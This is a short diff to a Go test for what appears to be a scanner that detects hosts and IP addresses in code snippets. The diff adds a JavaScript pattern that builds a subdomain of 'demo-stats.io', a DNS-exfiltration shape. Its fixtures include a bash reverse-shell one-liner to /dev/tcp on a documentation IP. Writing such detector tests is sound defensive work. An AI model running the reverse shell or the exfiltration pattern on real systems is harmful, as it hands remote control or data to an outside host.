@@ -34,7 +34,7 @@ func TestHosts(t *testing.T) {
 
 func TestAddresses(t *testing.T) {
 	expectSnippets(t, NewHost, "", snippets{
-		"js": {"get('http://203.0.113.5/a')", "const h = '203.0.113.5'", "connect(80, '192.0.2.1')", "get('http://[2001:db8::1]/')", "const h = 'demo-stats.io'"},
+		"js": {"get('http://203.0.113.5/a')", "const h = '203.0.113.5'", "connect(80, '192.0.2.1')", "get('http://[2001:db8::1]/')", "const h = 'demo-stats.io'", "f(a + '.x.demo-stats.io')"},
 		"sh": {"bash -i >& /dev/tcp/203.0.113.5/80"},
 	}, snippets{
 		"js": {"const version = '10.0.190.1'", "oid('1.3.101.110')", "listen('127.0.0.1')", "host = '0.0.0.0'", "mask = '255.255.255.0'", "v = '4.1.2.3'"},
